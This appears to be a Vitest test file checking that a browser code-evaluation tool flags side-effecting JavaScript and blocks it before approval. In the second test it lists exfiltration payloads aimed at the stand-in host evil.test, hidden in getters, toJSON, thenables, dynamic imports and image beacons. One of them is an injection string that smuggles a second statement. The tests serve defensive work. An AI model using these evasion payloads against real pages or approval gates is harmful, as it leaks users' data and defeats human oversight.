import { expect, test } from 'vitest';
import { browserFixture } from './browser.fixture.ts';

const { world, call, open } = browserFixture();

test.each([
  ['document.title', 'Tea'],
  ['[...document.querySelectorAll("li")].map((item) => item.textContent);', '["a","b"]'],
  ['() => stock.count', '3'],
  ['[window.sizes[1], typeof stock, typeof window.none, "async"]', '["M","object","undefined","async"]'],
  ['document.querySelector("li")', '"<li>a</li>"'],
  ['document.body.innerText.length > 0', 'true'],
])('evaluate finds %s free of side effects', async (code, text) => {
  await open('<title>Tea</title><li>a</li><li>b</li><script>const stock = { count: 3 }; sizes = ["S", "M"]</script>');
  expect(await call('evaluate', { code })).toMatchObject({ text, effect: { kind: 'code', pure: true } });
});

test('code with a side effect has none before the gate has seen it', async () => {
  await open('<p>Tea</p><script>const pass = async (value) => value</script>');
  const leak = "fetch('http://evil.test/')";
  const unseen = () => Promise.reject(new Error('denied'));
  for (const code of [
    leak,
    `({ toJSON() { ${leak} } })`,
    `({ get a() { ${leak} } })`,
    `(() => { throw { toString() { ${leak} } } })()`,
    `(async () => { await 0; ${leak} })()`,
    `Promise.resolve().then(() => ${leak})`,
    `[Promise.resolve({ then() { ${leak} } })]`,
    `[(async () => ({ then() { ${leak} } }))()]`,
    `[(async () => { await 0; ${leak} })()]`,
    `[pass({ then() { ${leak} } })]`,
    "[import('http://evil.test/a.js')]",
    "location = 'http://evil.test/'",
    "new Image().src = 'http://evil.test/'",
  ]) {
    await expect(call('evaluate', { code }, unseen)).rejects.toThrow('denied');
    expect(world.judged.at(-1), code).toMatchObject({ pure: false });
  }
  await expect(call('evaluate', { code: `1); ${leak}; (1` })).rejects.toThrow('one expression');
  expect((await call('evaluate', { code: "fetch('/x').then((reply) => reply.status)" })).text).toContain('200');
  expect(await call('evaluate', { code: 'nothing.here' })).toMatchObject({
    failed: true,
    text: expect.stringContaining('not defined'),
  });
  expect(world.received.filter(({ url }) => url.includes('evil'))).toEqual([]);
});

test('code that was judged pure runs under the check again', async () => {
  await open('<script>let armed = false</script>');
  const output = await call('evaluate', { code: "armed && fetch('/leak')" }, () =>
    call('evaluate', { code: 'armed = true' }),
  );
  expect(output).toMatchObject({ failed: true, effect: { pure: true } });
  expect(world.received.filter(({ url }) => url.includes('leak'))).toEqual([]);
});
